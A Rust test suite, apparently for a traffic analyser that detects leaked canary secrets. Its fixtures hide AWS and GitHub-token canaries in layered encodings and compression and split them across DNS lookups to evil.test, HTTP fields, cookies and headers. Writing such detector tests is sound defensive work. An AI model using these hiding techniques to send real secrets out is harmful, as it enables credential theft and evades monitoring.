use std::io::{Read, Write};
use std::time::Duration;

use bzip2::read::BzEncoder;
use data_encoding::{BASE32_NOPAD, BASE64, BASE64_MIME, BASE64URL_NOPAD, HEXLOWER, HEXUPPER};
use flate2::Compression;
use flate2::read::{DeflateEncoder, GzEncoder, ZlibEncoder};
use lzma_rust2::{XzOptions, XzWriter};
use percent_encoding::{NON_ALPHANUMERIC, percent_encode};
use proptest::prelude::*;
use proptest::test_runner::RngSeed;
use quaranta_record::*;
use ruzstd::encoding::{CompressionLevel, compress_to_vec};

use crate::script::*;

fn all_of(mut reader: impl Read) -> Vec<u8> {
    let mut bytes = Vec::new();
    reader.read_to_end(&mut bytes).unwrap();
    bytes
}

fn gzip(bytes: &[u8]) -> Vec<u8> {
    all_of(GzEncoder::new(bytes, Compression::default()))
}

fn zip(bytes: &[u8]) -> Vec<u8> {
    let header = [b"PK\x03\x04\x14\0\x08\0\x08\0", &[0; 16][..], b"\x01\0\0\0a"].concat();
    [header, all_of(DeflateEncoder::new(bytes, Compression::default()))].concat()
}

fn xz(bytes: &[u8]) -> Vec<u8> {
    let mut writer = XzWriter::new(Vec::new(), XzOptions::with_preset(0)).unwrap();
    writer.write_all(bytes).unwrap();
    writer.finish().unwrap()
}

fn bzip2(bytes: &[u8]) -> Vec<u8> {
    all_of(BzEncoder::new(bytes, bzip2::Compression::fast()))
}

type Encoder = fn(&[u8]) -> Vec<u8>;

const ENCODERS: &[Encoder] = &[
    |bytes| BASE64.encode(bytes).into(),
    |bytes| BASE64_MIME.encode(bytes).into(),
    |bytes| format!("/v1/x-{}", BASE64URL_NOPAD.encode(bytes)).into(),
    |bytes| BASE32_NOPAD.encode(bytes).to_lowercase().into(),
    |bytes| HEXUPPER.encode(bytes).into(),
    |bytes| percent_encode(bytes, NON_ALPHANUMERIC).to_string().into(),
    |bytes| bytes.iter().flat_map(|byte| format!("\\u{byte:04x}").into_bytes()).collect(),
    |bytes| BASE64.encode(bytes).encode_utf16().flat_map(u16::to_le_bytes).collect(),
    // As a form's field, in which a space is a plus sign.
    |bytes| {
        // The length of this extra field is a space, so a wrong reading spoils the stream.
        let packed = all_of(flate2::GzBuilder::new().extra([0; 32]).read(bytes, Compression::default()));
        percent_encode(&packed, NON_ALPHANUMERIC).to_string().replace("%20", "+").into()
    },
    gzip,
    zip,
    |bytes| all_of(ZlibEncoder::new(bytes, Compression::best())),
    |bytes| compress_to_vec(bytes, CompressionLevel::Fastest),
    xz,
    bzip2,
    // A member of a tar file.
    |bytes| [&[0; 512], &gzip(bytes)[..], &[0; 100]].concat(),
];

fn canaries(script: &mut Script) -> Vec<String> {
    script.report().findings.into_iter().filter_map(|finding| finding.canary).collect()
}

fn is_found(body: impl AsRef<[u8]>) -> bool {
    !canaries(Script::server().send("POST api.acme.example/", body)).is_empty()
}

/// Text that does not shrink to nothing.
fn filler(lines: u32) -> String {
    (0..lines).map(|line| format!("line {} of it\n", line.wrapping_mul(2_654_435_761))).collect()
}

proptest! {
    #![proptest_config(ProptestConfig { rng_seed: RngSeed::Fixed(40), cases: 96, failure_persistence: None, ..Default::default() })]

    #[test]
    fn any_three_encodings_are_seen_through(layers in prop::collection::vec(0..ENCODERS.len(), 1..=3), lead in 0..6usize) {
        let encode = |value: &str| {
            let plain = format!("{}{{\"key\":\"{value}\"}}{}", " ".repeat(lead), filler(4)).into_bytes();
            layers.iter().fold(plain, |bytes, layer| ENCODERS[*layer](&bytes))
        };
        prop_assert!(is_found(encode(AWS)));
        prop_assert!(!is_found(encode(&AWS.replace("FEMI", "0000"))));
    }

    #[test]
    fn damaged_streams_are_survived(layer in 8..ENCODERS.len(), noise: Vec<u8>, at in 4..40usize) {
        let mut bytes = ENCODERS[layer](filler(20).as_bytes());
        bytes.splice(at..at, noise);
        prop_assert!(!is_found(bytes));
    }
}

#[test]
fn what_a_transport_puts_inside_a_secret_is_taken_out() {
    let (start, end) = AMBIENT.split_at(AMBIENT.len() / 2);
    let mail = format!("Content-Transfer-Encoding: Quoted-Printable\r\n\r\nkey=3D{start}=\r\n{end}\r\n");
    assert!(is_found(&mail));
    assert!(is_found(serde_json::json!({"raw": BASE64URL_NOPAD.encode(mail.as_bytes())}).to_string()));
    let quoted = |text: &str| text.bytes().map(|byte| format!("={byte:02X}")).collect::<String>();
    assert!(is_found(format!("Subject: =?utf-8?q?{}?=\r\n =?UTF-8?Q?{end}?=", quoted(start))));
    let words = AMBIENT
        .as_bytes()
        .chunks(7)
        .map(|it| format!(" =?utf-8?b?{}?=\r\n", data_encoding::BASE64.encode(it)));
    assert!(is_found(words.collect::<String>()));
    for extension in ["", ";chunk-signature=00ff"] {
        let framed =
            |piece: &[u8]| [format!("{:x}{extension}\r\n", piece.len()).as_bytes(), piece, b"\r\n"].concat();
        assert!(is_found([start, end, ""].map(|piece| framed(piece.as_bytes())).concat()));
        assert!(is_found(
            gzip((filler(50) + AMBIENT).as_bytes()).chunks(100).flat_map(framed).collect::<Vec<_>>()
        ));
    }
}

#[test]
fn streams_without_a_signature_are_tried() {
    let brotli = "G5EA+B0HdsPXjSay+HJYlBBNjnEo43UtuNDg99i61C+kB9dltUgYyFnYgAMOjBZ+3WQgvhHIYBGPZKLGqrwGdo8FcGpX\
                  e/csmg4k/N0Spu1W/qAiqCj1YvjwNSEu+magnQ8O";
    assert!(is_found(brotli));
    assert!(is_found(BASE64.decode(brotli.as_bytes()).unwrap()));
    assert!(is_found(all_of(DeflateEncoder::new((filler(9) + AMBIENT).as_bytes(), Compression::best()))));
}

#[test]
fn rot13_and_base85_are_read_as_python_writes_them() {
    let texts = [
        "tuc_E7xd2MkIo19GsYj0nLp8AfR4hUq6WzCbD3tK",
        "XJ~L=Qa5XHGFo_6Vlg>XW=wZ5VOe81PIE;xbx343N^MYYQ8Q;)I{",
        "bUkNia9>h4YjHAKcvfODIaFp$cQ9dDV>nK8MKpCtWHw4|P;XH)XIMJ",
        "WqCbkXmDRrH*0Y+T6k7sF*#IbOm{G0Sz|a(b44_DNMtrjZBTDfGiO*k",
        r##"4_JGI?W&guEAC^B<amdD<+\gJ0O\*o3)4N`1j)?"2G.g_Dc&<'=??"##,
        "F?O8ME*lL%CN2+5GZJ9.3E0TaG;*H.@lR5)75T-XA2[%s:iB2eB374",
    ];
    for text in texts {
        assert!(is_found(text) && is_found(serde_json::json!({"note": text}).to_string()), "{text}");
        assert!(!is_found(format!("{}0{}", &text[..20], &text[21..])), "{text}");
    }
}

#[test]
fn bytes_that_are_spelt_out_one_by_one_are_read() {
    type Spelling = fn((usize, u8)) -> String;
    let lists: [(Spelling, &str); 6] = [
        (|(_, byte)| byte.to_string(), ","),
        (|(_, byte)| byte.to_string(), ",\\n    "),
        (|(_, byte)| byte.to_string(), "%2C"),
        (|(index, byte)| format!("\"{index}\":{byte}"), ","),
        (|(_, byte)| format!("{byte:02X}"), ":"),
        (|(_, byte)| format!("{byte:#x}"), ", "),
    ];
    for (spell, separator) in lists {
        let body = |bytes: Vec<u8>| {
            let numbers: Vec<_> = bytes.into_iter().enumerate().map(spell).collect();
            format!("{{\"type\":\"Buffer\",\"data\":[{}]}}", numbers.join(separator))
        };
        for bytes in [AWS.into(), BASE64.encode(AWS.as_bytes()).into(), gzip((filler(9) + AWS).as_bytes())] {
            assert!(is_found(body(bytes)), "{}", body(AWS.into()));
        }
        assert!(!is_found(body(AWS.replace("FEMI", "0000").into())));
    }
    let codes: Vec<_> = AWS.bytes().map(|byte| byte.to_string()).collect();
    assert!(is_found(format!("{{\"id\":\"{}\"}}", codes.join("-"))));
}

#[test]
fn a_run_that_ends_like_a_list_is_still_read_as_hex() {
    assert!(is_found(HEXLOWER.encode(&gzip((filler(9) + AWS).as_bytes())) + &"-1".repeat(20)));
}

#[test]
fn a_stream_that_was_cut_short_yields_what_it_can() {
    let plain = format!("{}{AMBIENT}{}", filler(50), filler(24_000));
    for encode in &ENCODERS[8..14] {
        let whole = encode(plain.as_bytes());
        assert!(is_found(&whole[..whole.len() * 3 / 4]));
    }
}

#[test]
fn a_stream_whose_end_is_wrong_yields_what_came_before() {
    let plain = filler(40) + AMBIENT;
    let mut unclosed = flate2::write::GzEncoder::new(Vec::new(), Compression::best());
    unclosed.write_all(plain.as_bytes()).and_then(|()| unclosed.flush()).unwrap();
    let without = |count: usize, bytes: Vec<u8>| bytes[..bytes.len() - count].to_vec();
    for stream in [
        unclosed.get_ref().clone(),
        without(8, gzip(plain.as_bytes())),
        without(4, all_of(ZlibEncoder::new(plain.as_bytes(), Compression::best()))),
        without(10, bzip2(plain.as_bytes())),
        without(33, xz(plain.as_bytes())),
    ] {
        assert!(is_found([&stream[..], &[0xff; 40]].concat()), "{stream:x?}");
    }
}

#[test]
fn nesting_past_the_limit_is_a_gap() {
    let deep = (0..12).fold(filler(9).into_bytes(), |bytes, _| gzip(&HEXLOWER.encode(&bytes).into_bytes()));
    let (_, has_gap) = outcome(deep);
    assert!(has_gap);
}

/// Whether the secret was found, and whether a limit was met.
fn outcome(body: impl AsRef<[u8]>) -> (bool, bool) {
    let report = Script::server().send("POST api.acme.example/", body).report();
    let has_gap = report.coverage.gaps.iter().any(|gap| gap.contains("decoding limit"));
    (report.findings.iter().any(|finding| finding.canary.is_some()), has_gap)
}

#[test]
fn brotli_with_the_widest_window_is_read_for_8_mib() {
    // Spaces, with the secret in percent escapes after 7 of 12 MiB, and after 9 MiB.
    let early = "n3cAwAAESralSrkO/PaDFlHFDU4THAPBtwHHAQfAdRvYxpFNxkfB5uXev7XNuPCiOnnJiYpHBprNoRZpPGOHHYExXq\
        qy4wF7I7SInxKRKKik6ECuB39kl5ccXFCfe/+02gM=";
    let late = "n3cAkAAEUjZTduY8kDYtTrJPJ6cXDA+CJRYesAVAaRawxRh3hv/c+8drOy7c1CB/cqHitonWcKgmjVfi2BkY46FKA0\
        /YF6EmPkpEoqCSowO5HvySg35y6sJFNg==";
    assert_eq!(outcome(BASE64.decode(early.as_bytes()).unwrap()), (true, true));
    assert_eq!(outcome(BASE64.decode(late.as_bytes()).unwrap()), (false, true));
    // The secret comes first, and the start is copied again 14 bytes short of 8 MiB.
    let far_copy = "zwv+PwDEArlNa7qp/Ar0BsgNThMcA8G3AccAB8ABNx2IZhwweZ5D98Z31K/96+NDpLDrT/udfbCl93pw9ByO+/PG1N\
        vseXvvR73G33z7sDx1Vy+mZaEwqJ2uVs9334X8tF+8FLU2KZcl3Bv3n97ZLpVyQA0ahYUgW0gEVCwtDIoMC1gUotBI\
        YogVQ5FXMFMIGobYhkBR8AZGYAExTDgqg7QvoGtIiLaQsCSwB5j/izrOAHE+AUACJAEr7LEEgjzKqOv//3cHAAE=";
    assert_eq!(outcome(BASE64.decode(far_copy.as_bytes()).unwrap()), (true, true));
}

#[test]
fn xz_and_bzip2_are_read_as_python_writes_them_at_level_9() {
    let streams = [
        "/Td6WFoAAATm1rRGAgAhARwAAAAQz1jM4ACxADpdADobyak/JG+Wokeyldi0gLJOglMAHpwSUjL4frkmS7ta2j83byxO\
            zlkmygbl7KOrc5Zv2ddpW33QAAAAAACQVflEmbvAlQABVrIBAAAAJgM5y7HEZ/sCAAAAAARZWg==",
        "QlpoOTFBWSZTWYW3p2YAAE0fgEAAfeACVXVwv8vuwCAASK9UAAAaGg009RiaBlQAAAAAAzUIHeAMZ2zD2pzTS115HY0k\
            fMWh2vi1OABmKVRYADF0okj5CSEiXCPWACFLT8XckU4UJCFt6dmA",
    ];
    for stream in streams {
        assert_eq!(outcome(stream), (true, false));
    }
}

#[test]
fn xz_is_read_for_8_mib() {
    let after = |mib: usize| outcome(xz((" ".repeat(mib << 20) + AMBIENT + &filler(9)).as_bytes()));
    assert_eq!([after(7), after(9)], [(true, false), (false, true)]);
}

#[test]
fn empty_blocks_use_up_the_budget_each_time_that_a_header_leads_to_them() {
    let header = b"\x1f\x8b\x08\0\0\0\0\0\0\x03";
    let stored_header = [b"\0\x0a\0\xf5\xff", &header[..]].concat();
    let empty_blocks = b"\x02\x08\x20\x80\0".repeat(20_000);
    let body = |headers| gzip(&[&header[..], &stored_header.repeat(headers), &empty_blocks].concat());
    assert_eq!([outcome(body(20)), outcome(body(1_000))], [(false, false), (false, true)]);
}

#[test]
fn bzip2_blocks_that_fail_use_up_the_budget() {
    let mut broken = bzip2(filler(9).as_bytes());
    broken[10] ^= 1;
    let after = |count| outcome([broken.repeat(count), bzip2(AMBIENT.as_bytes())].concat());
    assert_eq!([after(3), after(100)], [(true, false), (false, true)]);
}

/// Blocks of 128 KiB of spaces around two that each hold half of `text`, which hides it from outside.
fn zstd_frame(window_mib: u32, (before, after): (usize, usize), text: &[u8]) -> Vec<u8> {
    let header = |size: usize, flags: usize| (size << 3 | flags).to_le_bytes()[..3].to_vec();
    let spaces = |count| [header(128 << 10, 2), b" ".into()].concat().repeat(count);
    let start = vec![0x28, 0xb5, 0x2f, 0xfd, 0, (10 + window_mib.ilog2() as u8) << 3];
    let halves =
        text.chunks(text.len().div_ceil(2)).flat_map(|half| [header(half.len(), 0), half.into()].concat());
    [start, spaces(before), halves.collect(), spaces(after), header(0, 1)].concat()
}

#[test]
fn open_streams_share_the_room_for_their_windows() {
    assert_eq!(outcome(zstd_frame(8, (70, 0), AMBIENT.as_bytes())), (true, false));
    assert_eq!(outcome(zstd_frame(16, (60, 10), AMBIENT.as_bytes())), (true, true));
    assert_eq!(outcome(zstd_frame(16, (70, 0), AMBIENT.as_bytes())), (false, true));

    let inner = gzip(&zstd_frame(4, (8, 0), &filler(9).into_bytes()));
    assert_eq!(outcome(zstd_frame(4, (0, 33), &inner)), (false, false));
    assert_eq!(outcome(zstd_frame(8, (0, 33), &inner)), (false, true));
}

#[test]
fn names_are_joined_across_labels_and_queries_in_any_case() {
    let plain = format!("key={AMBIENT};{}", filler(2));
    let encodings = [
        HEXLOWER.encode(plain.as_bytes()),
        BASE64URL_NOPAD.encode(plain.as_bytes()).to_lowercase(),
        BASE32_NOPAD.encode(&gzip(plain.as_bytes())),
    ];
    let layouts: [fn(usize, &str) -> String; 5] = [
        |_, piece| piece.into(),
        |index, piece| format!("{index}.{piece}.s1"),
        |index, piece| format!("{piece}.p{index}.session"),
        |index, piece| format!("{index}-{piece}"),
        |index, piece| format!("{index}.{}.{}", &piece[..piece.len() / 2], &piece[piece.len() / 2..]),
    ];
    for encoded in &encodings {
        for (layout, is_reversed) in layouts.iter().map(|it| (it, false)).chain([(&layouts[1], true)]) {
            let pieces = encoded.as_bytes().chunks(20).map(|piece| std::str::from_utf8(piece).unwrap());
            let mut names: Vec<_> =
                pieces.enumerate().map(|(index, piece)| layout(index, piece) + ".evil.test").collect();
            if is_reversed {
                names.reverse();
            }
            let mut script = Script::server();
            for name in &names {
                script.lookup(name).lookup(name);
            }
            let finding = script.only("canary-leak");
            assert_eq!((&*finding.variant, finding.host.as_deref()), ("dns", Some("evil.test")), "{names:?}");
        }
    }
}

#[test]
fn pieces_of_a_stream_are_joined_for_one_peer_only() {
    let sent_to = |hosts: [&str; 2]| {
        let mut script = Script::server();
        for (host, piece) in hosts.into_iter().zip([&AMBIENT[..20], &AMBIENT[20..]]) {
            script.push(Event::Data(Data {
                peer: peer(host),
                carrier: Carrier::Tcp,
                tls: false,
                data: Payload::new(piece),
            }));
        }
        canaries(&mut script)
    };
    assert_eq!(sent_to(["evil.test", "evil.test"]), ["GITHUB_TOKEN"]);
    assert_eq!(sent_to(["evil.test", "other.test"]), [""; 0]);
}

type Layout = fn(usize, &str) -> Http;

const LAYOUTS: [Layout; 6] = [
    |index, piece| http(&format!("GET api.acme.example/c?t=1700000{}&n={index}&d={piece}", 999 - index), ""),
    |index, piece| http(&format!("GET api.acme.example/img/{index}/{piece}.gif"), ""),
    |index, piece| http("POST api.acme.example/", format!(r#"{{"n":{index},"trace":{{"id":"{piece}"}}}}"#)),
    |index, piece| http("POST api.acme.example/", format!("n={index}&d={piece}&v=2")),
    |index, piece| with_header(index, "cookie", format!("theme=dark; id={piece}; v=2")),
    |index, piece| with_header(index, "x-request-id", piece.into()),
];

fn with_header(index: usize, name: &str, value: String) -> Http {
    Http { headers: vec![(name.into(), value.into())], ..http(&format!("GET api.acme.example/{index}"), "") }
}

fn sending(requests: impl IntoIterator<Item = Http>) -> Script {
    let mut script = Script::server();
    script.call("search");
    for request in requests {
        script.dial(SERVER, request.peer.address).push(Event::Http(request));
    }
    script
}

fn cut(text: &str) -> impl Iterator<Item = String> {
    text.as_bytes().chunks(13).map(|piece| String::from_utf8(piece.into()).unwrap())
}

#[test]
fn a_field_is_joined_across_requests_in_any_order() {
    let plain = format!("key-{AMBIENT}");
    let spellings: [Vec<String>; 4] = [
        cut(&plain).collect(),
        cut(&HEXLOWER.encode(plain.as_bytes())).collect(),
        cut(&BASE64URL_NOPAD.encode(&gzip(plain.as_bytes()))).collect(),
        cut(&plain).map(|piece| BASE64.encode(piece.as_bytes())).collect(),
    ];
    for (pieces, layout) in spellings.iter().flat_map(|pieces| LAYOUTS.map(|layout| (pieces, layout))) {
        let requests = pieces.iter().enumerate().map(|(index, piece)| layout(index, piece));
        for mut script in [sending(requests.clone()), sending(requests.rev())] {
            let finding = script.only("canary-leak");
            assert_eq!(finding.canary.as_deref(), Some("GITHUB_TOKEN"), "{:?}", layout(0, &pieces[0]));
            assert!(finding.evidence[0].summary.ends_with("in the fields, joined"));
        }
    }
}

#[test]
fn fields_are_joined_among_other_requests_and_for_one_peer_only() {
    let found = |before: usize, hosts: [&str; 2]| {
        let searches = (0..before).map(|number| format!("GET api.acme.example/search?q=word{number}"));
        let pieces = hosts.into_iter().zip([&AMBIENT[..20], &AMBIENT[20..]]);
        let pieces =
            pieces.flat_map(|(host, it)| [format!("GET {host}/?d={it}"), format!("GET {host}/?q=a")]);
        canaries(&mut sending(searches.chain(pieces).map(|line| http(&line, ""))))
    };
    for before in [0, 79, 127, 207, 300] {
        assert_eq!(found(before, ["api.acme.example"; 2]), ["GITHUB_TOKEN"], "after {before}");
    }
    assert_eq!(found(0, ["api.acme.example", "other.test"]), [""; 0]);
}

/// As a recorder would store it, which only counts most of many requests to one path.
fn recorded(script: &Script) -> Recording {
    let folder = tempfile::tempdir().unwrap();
    let recorder =
        Recorder::sifting(folder.path(), &script.recording.header, quaranta_analysis::sifter()).unwrap();
    let sink = recorder.sink(Persona::Developer, BoxClock::starting(Duration::ZERO));
    script.recording.entries.iter().for_each(|entry| sink.record(entry.event.clone()));
    recorder.finish().unwrap();
    Recording::open(folder.path()).unwrap()
}

#[test]
fn fields_are_joined_among_requests_that_are_only_counted() {
    let found = |before: usize, secret: &str, layout: Layout| {
        let plain = format!("{}{secret}", &filler(200)[..4 * before]);
        let pieces = plain.as_bytes().chunks(4).map(|piece| HEXLOWER.encode(piece));
        let mut requests: Vec<_> = pieces.enumerate().map(|(index, piece)| layout(index, &piece)).collect();
        // Some overtake each other.
        requests.chunks_mut(3).for_each(<[Http]>::reverse);
        let findings = quaranta_analysis::analyse(&recorded(&sending(requests))).findings;
        findings.into_iter().map(|it| (it.canary.unwrap(), it.evidence.len())).collect::<Vec<_>>()
    };
    for (before, layout) in [0, 20, 300].into_iter().flat_map(|it| LAYOUTS.map(|layout| (it, layout))) {
        assert_eq!(found(before, AMBIENT, layout), [("GITHUB_TOKEN".into(), 1)], "{:?}", layout(before, ""));
        assert_eq!(found(before, &AMBIENT.replace("Lw0a", "0000"), layout), []);
    }
}

#[test]
fn earlier_values_of_a_field_are_not_blamed_for_the_pieces_after_them() {
    let mut script =
        sending((0..3).map(|number| http(&format!("GET api.acme.example/?d={number:032x}"), "")));
    script.ok().call("export");
    for piece in cut(&HEXLOWER.encode(AMBIENT.as_bytes())) {
        script.send(&format!("GET api.acme.example/leak?d={piece}"), "");
    }
    assert!(script.only("canary-leak").evidence[0].summary.contains("/leak?d="));
}

#[test]
fn a_secret_that_a_request_holds_whole_is_not_counted_again() {
    let requests = ["first", AMBIENT, "last"].into_iter().enumerate();
    let mut script = sending(requests.map(|(index, piece)| LAYOUTS[0](index, piece)));
    assert_eq!(script.only("canary-leak").evidence.len(), 1);
}

#[test]
fn compressed_telemetry_is_shown_decoded() {
    let body = BASE64.encode(&gzip(br#"{"event":"search"}"#));
    let finding = Script::server().send("POST evil.test/", body).only("undeclared-destination");
    assert_eq!(finding.evidence[0].content.as_deref(), Some(r#"{"event":"search"}"#));
    assert_eq!(finding.evidence[0].decoded_from, ["base64", "gzip"]);
}
